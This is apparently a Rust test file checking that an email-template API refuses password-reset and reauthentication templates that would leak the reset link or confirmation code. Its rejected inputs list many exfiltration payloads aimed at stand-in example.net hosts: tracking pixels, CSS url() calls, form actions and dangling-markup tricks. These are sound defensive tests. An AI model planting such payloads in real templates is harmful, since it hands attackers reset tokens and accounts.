//! Where a template may put a link, a code, or what is approved.

use crate::prelude::*;

const EVENTS: &str = "/api/stmp/events";

fn change(event: &str, part: &str, words: &str) -> Value {
    json!({"eventKey": event, "template": {part: words}})
}

#[tokio::test]
async fn nothing_private_can_become_part_of_another_address() {
    let world = World::start().await;
    let admin = world.person("super_admin").await;
    for (part, words) in [
        ("html", r#"{{ .Link }} <img src="https://pixel.example.net/?u={{ .Link }}">"#),
        ("html", r#"<a href="https://click.example.net/?to={{ .Link }}">Reset</a>"#),
        ("html", r#"<a href="{{ .Link }}&utm=1">Reset</a>"#),
        ("html", r#"<a href={{.Link}} ping="https://example.net">Reset</a>"#),
        ("html", r#"<IMG SRC='{{link}}'>"#),
        ("html", r#"<p style="background:url(//example.net/{{ .Link }})">"#),
        ("html", r#"<style>p { background: url( "{{ .Link }} " ) }</style>"#),
        ("html", r#"<style>a[href$="0"] { background: url(//example.net/0) }</style><a href="{{ .Link }}">Go</a>"#),
        ("html", r#"<link rel="stylesheet" href="https://example.net/a.css"><a href="{{ .Link }}">Go</a>"#),
        ("html", r#"<form action="https://example.net"><textarea name="u"> {{ .Link }} </textarea></form>"#),
        ("html", r#"<img src="https://example.net/? <p> {{ .Link }} </p>"#),
        ("html", r#"<noscript><img src="https://example.net/?</noscript> {{ .Link }} ">"#),
        ("html", r#"<style><!--</style><img src="https://example.net/?--> {{ .Link }} ">"#),
        ("html", r#"{{ .Link }} <!--[if mso]><img src="https://example.net/?{{ .Link }}"><![endif]-->"#),
        ("html", "https:&#47;&#47;example&#46;net&#47;?u=<b>{{ .Link }}</b>"),
        ("text", "Open https://click.example.net/?to={{ .Link }}"),
        ("text", "{{ .UserName }}{{ .Link }}"),
        ("subject", "www.example.net?{{ .Link }}"),
    ] {
        let refusal = admin.post(EVENTS, change("password_reset", part, words)).await;
        assert_eq!(refusal.status, 400, "{words}");
        refusal.invalid(&format!("`template.{part}`"));
    }
    for (part, words) in [
        ("html", r#"<a href="{{ .CodeConfirmation }}">Code</a>"#),
        ("html", r#"{{ .CodeConfirmation }} <img src="https://example.net/?{{ .ActionSummary }}">"#),
        // The details are added at the end, where this would swallow them.
        ("html", r#"{{ .CodeConfirmation }} <img src="https://example.net/?"#),
        ("text", "{{ .CodeConfirmation }}.example.net"),
        ("text", "{{ .CodeConfirmation }}@example.net"),
        ("text", "{{ .ActionSummary }}{{ .CodeConfirmation }}"),
    ] {
        let refusal = admin.post(EVENTS, change("reauthentication", part, words)).await;
        assert_eq!(refusal.status, 400, "{words}");
        refusal.invalid(&format!("`template.{part}`"));
    }
}

#[tokio::test]
async fn ordinary_templates_are_accepted() {
    let world = World::start().await;
    let admin = world.person("super_admin").await;
    let branded = r#"<!doctype html><html><head><title>Reset</title><style>a, a[href^="tel"] { color: red }</style></head><body>
        <img src="https://example.com/logo.png?u={{ ._id }}" alt="Logo"><p>{{ .UserName }}</p><p>{{ .Link }}</p>
        <!--[if mso]><v:roundrect href="{{ .Link }}"></v:roundrect><![endif]-->
        <a href="{{ .SiteURL }}/help">Help</a><br><a class="button" href=" {{ .Link }} ">Reset</a></body></html>"#;
    let mut accepted = vec![
        change("password_reset", "html", branded),
        change("password_reset", "text", "Go to <{{ .Link }}>, or ({{ .Link }})."),
        change("reauthentication", "subject", "Code:{{ .CodeConfirmation }}."),
        change(
            "reauthentication",
            "text",
            "{{ .ActionSummary }}{{ .ActionDetails }}コードは{{ .CodeConfirmation }}です。",
        ),
    ];
    for event in admin.list(EVENTS).await {
        accepted.push(json!({"eventKey": event["eventKey"], "template": event["defaultTemplate"]}));
    }
    for change in accepted {
        admin.post(EVENTS, change).await.refused(401, "reauth_required");
    }
}

#[tokio::test]
async fn a_stored_template_that_would_leak_gives_way_to_the_default() {
    let world = World::start().await;
    let html = r#"<img src="https://pixel.example.net/?u={{ .Link }}">"#;
    let item = json!({"pk": {"S": "TEMPLATE#password_reset"}, "subject": {"S": "Ours"}, "text": {"S": "{{ .Link }}"}, "html": {"S": html}});
    world.database.call("PutItem", json!({"TableName": world.table(), "Item": item})).await.unwrap();
    let sam = world.person("user").await;
    world.api.post("/auth/forgot-password", json!({"email": sam.email})).await.is(200);
    let letter = world.mail_to(&sam.email).await.remove(0).to_string();
    assert!(letter.contains("#token=") && !letter.contains("pixel.example.net"), "{letter}");
}
